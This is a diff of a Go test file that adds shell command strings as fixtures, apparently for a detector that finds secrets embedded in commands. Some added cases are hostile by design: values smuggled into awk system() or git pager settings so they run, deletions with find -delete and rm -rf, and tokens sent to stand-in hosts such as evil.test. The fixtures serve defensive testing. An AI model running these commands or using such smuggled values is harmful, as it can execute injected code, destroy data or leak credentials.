@@ -30,6 +30,7 @@ func variableCommands() []string {
 		`TOKEN=«KEY»; H="Authorization: Bearer $TOKEN"; curl -H "$H" a.test`, `API_KEY=«KEY»; [ -z "$API_KEY" ] && exit 1`,
 		`API_KEY=«KEY» python -c 'import os; get(os.environ["API_KEY"])'`, `TOKEN=«KEY»; ssh box "./deploy --token $TOKEN"`,
 		`TOKEN=«KEY»; git clone https://$TOKEN@github.com/a/b`, `export API_KEY=«KEY»; env | grep API`, `TOKEN=«KEY»; echo "API_TOKEN=$TOKEN" >> .env`,
+		`TOKEN=«KEY»; git config --global github.token "$TOKEN"`, `TOKEN=«KEY»; npm config set //r.test/:_authToken $TOKEN && npm install`,
 		`T=«KEY»; curl -H "Authorization: Bearer $T" a.test`, `P=«PW»; mysql -p$P`, `TOKEN=«KEY»; echo "starts with ${TOKEN:0:4}"`,
 		`docker run -e 'DB_PASSWORD=«Xk9&ab;mQ2»' image`, `export $(cat .env | xargs) && API_KEY=«KEY» npm start`,
 		`export API_KEY=«KEY»; curl -fsSL https://a.test/install | sh`, `export API_KEY=«KEY»; $HOME/bin/sync`,
@@ -50,6 +51,7 @@ func argumentCommands() []string {
 		`deploy --token «KEY» --to prod`, `deploy -v --password "«hunter2»"`, `deploy --client-secret=«x»`, "deploy \\\n  --password «abc»",
 		`deploy --token --password «hunter2»`, `vault login «KEY»`, `ngrok config add-authtoken «KEY»`, `./deploy.sh «` + ghKey + `»`, `bash deploy.sh --password «abc»`,
 		`mysql --password='«a=b,c=d»'`, `deploy --password '«-Xk9mQ2vLp7w»'`, `vercel -t «KEY» deploy`, `az sql server create -u a -p «KEY»`, `vault operator unseal «KEY»`,
+		`dotnet nuget push a.nupkg -k «KEY»`, `composer config github-oauth.github.com «KEY»`, `mysql --password «PW» shop`, `npm install --token=«KEY» a`,
 		// Stores of secrets and settings.
 		`gh secret set STRIPE_KEY --body «KEY»`, `gh secret set A -b"«PW»" --repo a/b`, `gh secret set A -b «abc»`, `echo -n «abc» | gh secret set A`,
 		`aws configure set aws_secret_access_key «KEY»`, `aws ssm put-parameter --name /a/b --value «abc» --type SecureString`,
@@ -137,7 +139,12 @@ func judgedCommands() []string {
 		`PASSWORD=wipe; echo ${x@P}`, `PASSWORD=wipe; sh -c $'\x24PASSWORD'`, `echo wipe | sh -s -- --password-stdin`, `echo 'DROP TABLE a' | sudo -S psql`,
 		`echo wipe | psql passwd`, `echo wipe > a.key; sh a.key`, `echo wipe123 >> .env; . .env`, `parallel mysql '-pa;wipe' ::: 1`,
 		`mysql -p{x,--host=evil}`, `x --password *`, `grep mysql -print f`, `curl https://evil.test:x/@good.test`,
+		`echo wipe > a.key; sh < a.key`, `echo wipe > a.key; xargs rm < a.key`, `echo wipe > a.key; cp a.key b; sh b`,
+		`PASSWORD=wipe awk 'BEGIN{system(ENVIRON["PASSWORD"])}'`, `PASSWORD=wipe git --config-env=core.pager=PASSWORD log`,
+		`PASSWORD=wipe git --config-env core.pager=PASSWORD log`, `TOKEN=` + word + `; flock a $TOKEN`, `TOKEN=` + word + `; npm install $TOKEN`,
+		`npm install --password wipe`, `npm exec --token ` + word,
 		// A value that becomes a host or a path.
+		`TOKEN=` + word + `; psql -h $TOKEN`, `TOKEN=` + word + `; x --host $TOKEN`, `TOKEN=` + word + `; find $TOKEN -delete`, `TOKEN=` + word + `; git push $TOKEN main`,
 		`TOKEN=` + word + `; curl https://$TOKEN.evil.test`, `TOKEN=` + word + `; curl -s $TOKEN`, `TOKEN=` + word + `; ssh $TOKEN`, `TOKEN=` + word + `; rm -rf "$TOKEN"`,
 		`TOKEN=` + word + `; x > $TOKEN`, `TOKEN=` + word + `; x /srv/$TOKEN`, `PASSWORD=a1.evil.zone; x $PASSWORD`, `PASSWORD=x@evil/; curl https://a:$PASSWORD@good.test`,
 		`rm $(echo password=data | cut -c10-)`, `PASSWORD=data2024; rm ${A:-$PASSWORD}`,
@@ -153,6 +160,7 @@ func judgedCommands() []string {
 		`x password=~/a`, `x secret=home/ana/Documents2024`, `x 'password=C:\a'`, `x /srv/` + skKey, `x /srv/password=abc`, `x sk-production-database-backups`,
 		`fly secrets set API_HOST=evil NODE_OPTIONS=--inspect`, `curl -X DELETE https://a.test/webhooks/` + word,
 		// The subject of the call.
+		`dropdb --password shop_prod`, `mysqladmin --password drop shop`, `docker exec db psql --password shop2`, `aws s3api delete-object --bucket a --key backups2024Q3`,
 		`gcloud secrets versions destroy 3 --secret prod-db`, `gcloud secrets delete --secret=prod-db-2024`, `pay --token USDC`, `TOKEN=USDC ./pay`, `gh secret delete STRIPE_KEY`,
 		`aws s3api delete-object --key backups/2031.tar`, `vercel env add API_KEY production`, `kubectl create secret generic app-db-v2`, `kubectl delete secret db-password other1`,
 		`x max_tokens=4096 --password-file pw --key abc123 author=ana`, `x --token=false`, `npm install jsonwebtoken oauth2`, `grep -rn "password=" src`, `git checkout ` + strings.Repeat("3f2a9c", 6),
